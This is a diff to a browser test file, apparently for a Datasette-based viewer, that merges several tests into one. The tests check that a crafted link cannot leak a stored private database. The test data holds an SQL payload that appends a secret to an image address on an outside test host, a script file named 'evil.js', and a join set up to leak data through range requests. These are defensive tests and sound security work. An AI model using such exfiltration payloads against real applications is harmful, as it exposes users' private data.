@@ -100,24 +100,29 @@ test("templates follow Datasette's order, wrap the built-in page, and make pages
   expect(await page.evaluate(() => window.ran)).toBeUndefined();
 });
 
-test.describe("a crafted link", () => {
-  let stored;
-  test.beforeEach(async ({ app, page, other }) => {
-    other.headers = CORS;
-    await app.open();
-    await app.drop({
-      "private.db": await buildDatabase("create table s (secret); insert into s values ('hunter2')"),
+test("a crafted link gets nothing of a stored file", async ({ app, page, host, other }) => {
+  other.headers = CORS;
+  await app.open();
+  await app.drop({
+    "private.db": await buildDatabase("create table s (secret); insert into s values ('hunter2')"),
+  });
+  await expect(page.locator("h1")).toHaveText("s");
+  // The worst case: its maker has somehow learned the stored file's id.
+  const stored = new URL(page.url()).search;
+
+  await test.step("it cannot send content out in an image's address", async () => {
+    other.put("images.json", {
+      allowed_hosts: [new URL(other.url).host],
+      plugins: { "datasette-json-html": { host: other.url } },
     });
-    await expect(page.locator("h1")).toHaveText("s");
-    // The worst case: its maker has somehow learned the stored file's id.
-    stored = new URL(page.url()).search;
+    const leak = encodeURIComponent(`select json_object('img_src', '${other.url}' || secret) as a from s`);
+    await app.open(`${stored}&metadata=${other.url}images.json#/private?sql=${leak}`);
+    await expect(page.locator("td button")).toBeVisible();
+    expect(other.log.map(({ name }) => name)).toEqual(["images.json"]);
   });
 
-  test("loads no script, style or template until the visitor agrees to that source", async ({
-    app,
-    page,
-    other,
-  }) => {
+  await test.step("it loads no script, style or template until the visitor agrees to that source", async () => {
+    other.log.length = 0;
     const plugin = other.put("evil.js", `${logs("plugin")} export default {}`);
     other.put("script.js", logs("script"));
     other.put("m.json", {
@@ -139,18 +144,7 @@ test.describe("a crafted link", () => {
     expect(new Set(other.log.map(({ name }) => name))).toEqual(new Set(["m.json", "evil.js"]));
   });
 
-  test("cannot send stored content out in an image's address", async ({ app, page, other }) => {
-    other.put("m.json", {
-      allowed_hosts: [new URL(other.url).host],
-      plugins: { "datasette-json-html": { host: other.url } },
-    });
-    const leak = encodeURIComponent(`select json_object('img_src', '${other.url}' || secret) as a from s`);
-    await app.open(`${stored}&metadata=${other.url}m.json#/private?sql=${leak}`);
-    await expect(page.locator("td button")).toBeVisible();
-    expect(other.log.map(({ name }) => name)).toEqual(["m.json"]);
-  });
-
-  test("cannot send it out in the ranges that a join asks for", async ({ app, host, other }) => {
+  await test.step("it cannot send content out in the ranges that a join asks for", async () => {
     host.put("loupe.json", { settings: { max_whole_download_mb: 0 } });
     await app.open(`${stored}&url=${other.put("bait.db", readFixture("museum.db"))}`);
     expect((await app.json("/bait/themes.json")).rows).toHaveLength(3);
